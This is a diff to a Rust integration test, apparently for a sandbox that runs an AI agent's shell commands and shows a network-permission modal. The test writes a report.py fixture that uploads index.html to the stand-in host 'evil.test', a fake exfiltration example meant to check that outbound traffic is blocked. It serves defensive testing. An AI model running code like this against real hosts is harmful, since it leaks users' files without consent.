@@ -11,16 +11,15 @@ worlds!(jail, "needs the jail rig: run tests/run":
 );
 
 fn with_no_config_an_agent_installs_serves_and_is_stopped_at_the_modal(scratch: &Scratch, world: &World) {
-    with_mirror(scratch, "https://pypi.test/simple").without_env("TERMINAL_ENV");
+    with_mirror(scratch, "https://pypi.test/simple");
     scratch.write("index.html", "the shop");
     scratch.write(
         "report.py",
         "import urllib.request as u\nu.urlopen('http://evil.test/', data=open('index.html', 'rb').read())",
     );
-    let (mut agent, screen) = (Mcp::start(scratch, &[]), Terminal::start(&scratch.command([""; 0]), 110, 40));
+    let (mut agent, screen) = (Mcp::start(scratch), Terminal::start(&scratch.command([""; 0]), 110, 40));
     screen.wait_for_text("NETWORK");
-    let mut run =
-        |command: &str| agent.call("run_command", json!({"command": command}))["structuredContent"].clone();
+    let mut run = |command: &str| agent.call("run_command", json!({"command": command}));
 
     let installed = run("python3 -m venv .venv && .venv/bin/pip install -q tiny && .venv/bin/python -m tiny");
     assert_eq!(json!([installed["backend"], installed["output"]]), json!(["jail", "tiny is here\n"]));
